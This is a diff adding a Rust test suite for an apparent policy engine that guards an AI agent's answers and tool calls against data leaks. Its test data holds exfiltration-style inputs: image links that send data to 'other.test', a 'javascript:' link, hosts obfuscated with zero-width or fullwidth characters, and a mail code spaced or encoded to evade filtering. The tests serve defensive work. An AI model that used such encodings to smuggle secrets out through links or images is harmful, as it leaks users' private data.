@@ -1,0 +1,148 @@
+//! Links, flows and entities: the rules on free text.
+
+use coda_policy::Verdict;
+use serde_json::json;
+
+use crate::Scene;
+
+/// The part of `answer` that is refused.
+fn refused<'t>(scene: &Scene, answer: &'t str) -> Option<&'t str> {
+    scene
+        .judge()
+        .refuse_answer(answer)
+        .map(|refusal| &answer[refusal.span.unwrap()])
+}
+
+#[test]
+fn free_text_holds_only_the_tasks_links() {
+    Scene::new("allow.t.free = ['x']", "Share https://wiki.example/a and www.club.example.").sorts(
+        json!([
+            "See https://wiki.example/a.", "[it](https://wiki.example/a)", "(http://www.club.example)", "Ask mira@other.test, e.g. at 10.30.",
+            "Done. See README.md, notes.txt and v1.2.3: thanks!", 4, {"a": ["plain", null]},
+        ]),
+        json!([
+            "https://wiki.example/a?d=secret", "https://wiki.example/a/b", "see other.test", "bit.ly/x", "WWW.OTHER.TEST", "[wiki.example/a](//other.test)",
+            "<a href='https://other.test'>x</a>", "other\u{200b}.test", "other&#46;test", "ｏｔｈｅｒ．ｔｅｓｔ", "https://wiki.example/a\"@other.test",
+            "[x](javascript:alert(1))", "http://192.0.2.1/x", "mailto:sam@other.test", {"a": ["https://other.test"]}, {"https://other.test": 1},
+        ]),
+    );
+}
+
+#[test]
+fn the_links_table_adds_links_and_any_lifts_the_rule() {
+    let policy = "read = ['chat']\nsource.s.tool = 'chat'\nlinks = { is = ['a.example'], like = ['b.example'], from = 's' }\n\
+                  allow.t.args.x.like = ['Note: *']\nallow.save = { free = ['x'], links = 'any' }";
+    let scene = Scene::new(policy, "").ran("chat", json!({}), "Try c.example/menu today");
+    scene.sorts(
+        json!(["Note: a.example b.example/x c.example/menu"]),
+        json!(["Note: a.example/x", "Note: c.example", "a.example"]),
+    );
+    assert_eq!(
+        scene.verdict("save", json!({"x": "https://other.test"})),
+        Verdict::Allow
+    );
+}
+
+#[test]
+fn an_answer_may_mention_a_link_but_not_load_one() {
+    let scene = Scene::new("", "Show https://wiki.example/a.png");
+    for answer in [
+        "See https://other.test/a or [this](https://other.test/b).",
+        "![a](https://wiki.example/a.png)",
+        "1 < 2",
+    ] {
+        assert_eq!(refused(&scene, answer), None);
+    }
+    for answer in [
+        "![a](https://other.test/?d=1)",
+        "![a][r]\n\n[r]: https://other.test/?d=1",
+        "<img alt='>' src=\"https://other.test/?d=1\">",
+    ] {
+        assert_eq!(
+            refused(&scene, answer),
+            Some("https://other.test/?d=1"),
+            "{answer}"
+        );
+    }
+}
+
+#[test]
+fn a_flow_stops_passages_and_codes_however_they_are_spaced() {
+    let policy = "read = ['inbox', 'search']\nsource.mail = { tool = 'inbox', field = 'body' }\nallow.t.free = ['x']\nallow.note.free = ['x']\n\
+                  [[flow]]\nfrom = 'mail'\nto = ['t', 'search']";
+    let mail = json!([{"subject": "Quarterly planning meeting", "body": "Your code is 463820, key X7K9QP. The merger with Northwind closes on 2024-05-19."}]);
+    let scene = Scene::new(policy, "").ran("inbox", json!({}), mail.clone());
+    scene.sorts(
+        json!(["About the quarterly planning meeting on 2024-05-19: your code is late.", 4638]),
+        json!(["463820", 463820, "4 6 3-8.2 0", "４６３８２０", "x7k9qp", "THE MERGER, with north\u{200b}wind", "merger%20with%20Northwind%20closes", [{"a": "id463820"}]]),
+    );
+    assert_eq!(
+        scene.verdict("search", json!({"q": "463820"})),
+        Verdict::Deny
+    );
+    assert_eq!(
+        scene.verdict("note", json!({"x": "463820"})),
+        Verdict::Allow
+    );
+    assert_eq!(refused(&scene, "463820"), None);
+
+    // What cannot be parsed or attributed is protected whole.
+    Scene::new(policy, "")
+        .ran("inbox", json!({}), "[{ code 463820")
+        .sorts(json!(["hello"]), json!(["463820"]));
+    Scene::new(policy, "")
+        .ran_as("", "inbox", json!({}), mail.clone())
+        .sorts(json!(["hello"]), json!(["463820"]));
+    let in_answer =
+        Scene::new(&format!("{policy}\nanswer = true"), "").ran("inbox", json!({}), mail);
+    assert_eq!(refused(&in_answer, "It is 463 820."), Some("463 820"));
+}
+
+#[test]
+fn an_answer_names_no_entity_that_only_untrusted_text_supports() {
+    let scene = Scene::new("read = ['*']\nsource.s.tool = 'hotels'\nentities.from = 's'", "Is City Hub any good?")
+        .ran("hotels", json!({"city": "Grand Palais Inn"}), "Hotels in Grand Palais Inn: Good Night\nLe Marais Boutique")
+        .ran("reviews", json!({}), r"{'Good Night': 'Nicer than City Hub.\nHarbour Light Lodge is a quiet place, as is the bank of lyon'}");
+    for answer in [
+        "Good Night beats City Hub, and Le Marais Boutique.",
+        "It is a quiet place near the Eiffel Tower.",
+    ] {
+        assert_eq!(refused(&scene, answer), None, "{answer}");
+    }
+    for name in [
+        "Harbour Light Lodge",
+        "harbour light",
+        "Harbour** **Light",
+        "Grand Palais Inn",
+        "Bank of Lyon",
+    ] {
+        assert_eq!(refused(&scene, &format!("Visit {name}!")), Some(name));
+    }
+}
+
+#[test]
+fn hostile_text_takes_time_in_proportion_to_its_length() {
+    // Quadratic work on any of these would not end within the life of the test run.
+    let scene = Scene::new(
+        "allow.t.free = ['x']\nallow.g.args.x.like = ['*a*a*a*a*a*a*b']",
+        "",
+    );
+    for unit in [
+        "a.", "a:", "![", "<a ", "&#", "\"'", " ", "//", "a@", ".", "=\\\\", "](", "<",
+    ] {
+        let text = format!("{} https://other.test/", unit.repeat(100_000));
+        assert_eq!(
+            scene.verdict("t", json!({"x": text})),
+            Verdict::Deny,
+            "{unit}"
+        );
+        assert!(
+            refused(&scene, &format!("{text} ![](https://other.test/)")).is_some(),
+            "{unit}"
+        );
+    }
+    assert_eq!(
+        scene.verdict("g", json!({"x": "a".repeat(60_000)})),
+        Verdict::Deny
+    );
+}
